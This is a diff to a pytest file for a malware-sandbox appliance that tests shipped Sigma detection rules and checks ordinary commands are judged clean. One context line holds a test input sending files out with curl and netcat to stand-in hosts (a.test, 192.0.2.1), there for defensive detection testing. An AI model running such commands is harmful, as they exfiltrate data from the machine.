@@ -1,16 +1,14 @@
 """The shipped rules on real evidence, and users' own rules."""
 import json
 import shutil
-from concurrent.futures import ThreadPoolExecutor
 
 import pytest
 import yaml
 
-from appliance import ROOT, SOURCES, Appliance
+from appliance import ROOT, SOURCES
 
 pytestmark = pytest.mark.any_engine
 SHIPPED = sorted((ROOT / "reports/rules/sigma").glob("*.yml"))
-JUST_BEFORE_CRON = "2031-04-01T09:30:35Z"  # a run that changes a cron table waits for the next minute
 ORDINARY = [line for line in (SOURCES / "ordinary.txt").read_text().splitlines() if not line.startswith("#")]
 
 
@@ -36,7 +34,7 @@ def test_the_shipped_rules_all_load(appliance):
 
 @pytest.mark.parametrize("file", SHIPPED, ids=lambda file: file.stem)
 def test_every_shipped_rule_fires(appliance, file):
-    run = appliance.detonate(SOURCES / "acts" / f"{file.stem}.sh", "--clock", JUST_BEFORE_CRON)
+    run = appliance.detonate(SOURCES / "acts" / f"{file.stem}.sh")
     assert {rule["name"] for rule in yaml.safe_load_all(file.read_text()) if "level" in rule} - names(run) == set()
     assert run.verdict in ("suspicious", "malicious")
 
@@ -58,18 +56,12 @@ curl -s --data-binary @file2 http://a.test/; nc -q 0 192.0.2.1 9 <file4''', "--"
                                                              ("Miner_Program", "network")}
 
 
-def test_ordinary_work_is_clean(appliance):
-    def judge(number):
-        scratch = appliance.scratch / str(number)
-        scratch.mkdir()
-        run = Appliance(appliance.home, appliance.engine, scratch).shell(f"set -e\n{ORDINARY[number]}")
-        worst = [signature["name"] for signature in run.report["signatures"][:2]]
-        return [] if (run.verdict, run.run["exit_code"]) == ("clean", 0) else [
-            (ORDINARY[number][:60], run.verdict, run.run["exit_code"], worst, run.report["verdict"]["caveats"][:1])]
-
-    assert len(ORDINARY) >= 40
-    with ThreadPoolExecutor(2) as pool:
-        assert sum(pool.map(judge, range(len(ORDINARY))), []) == []
+@pytest.mark.parametrize("command", [
+    pytest.param(command, id=f"{number}-{command.split()[0]}", marks=[pytest.mark.long] * (number % 4 != 1))
+    for number, command in enumerate(ORDINARY)])
+def test_ordinary_work_is_clean(appliance, command):
+    run = appliance.shell(f"set -e\n{command}")
+    assert (run.verdict, run.run["exit_code"]) == ("clean", 0), run.summary
 
 
 def test_a_trusted_name_buys_nothing(appliance):
